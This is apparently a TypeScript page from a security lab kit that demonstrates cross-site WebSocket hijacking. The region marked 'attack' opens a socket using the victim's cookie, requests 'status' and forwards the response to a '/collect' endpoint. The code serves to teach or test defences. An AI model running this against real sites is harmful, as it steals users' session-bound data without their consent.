import { move } from '../../kit/moves';
import { element, sendOut, setup, show, signal } from '../../kit/page';

const address = (document.body.dataset.live ?? '').replace('http', 'ws');

function rideSession(): void {
  // #region attack
  // The browser puts the victim's cookie into the handshake, whichever page asks.
  const socket = new WebSocket(address);
  socket.addEventListener('open', () => socket.send('status'));
  socket.addEventListener('message', ({ data }: MessageEvent<string>) => {
    socket.close(1000);
    void sendOut(`${setup.base}/collect`, data).then(() => signal('sent'));
  });
  // #endregion
  socket.addEventListener('close', ({ code }) => {
    if (code === 4401 || code === 4403) signal(`closed-${code}`);
    else if (code !== 1000) signal('failed');
  });
}

element('button', HTMLElement).addEventListener('click', () => {
  show('.done');
  rideSession();
});
await move('check');
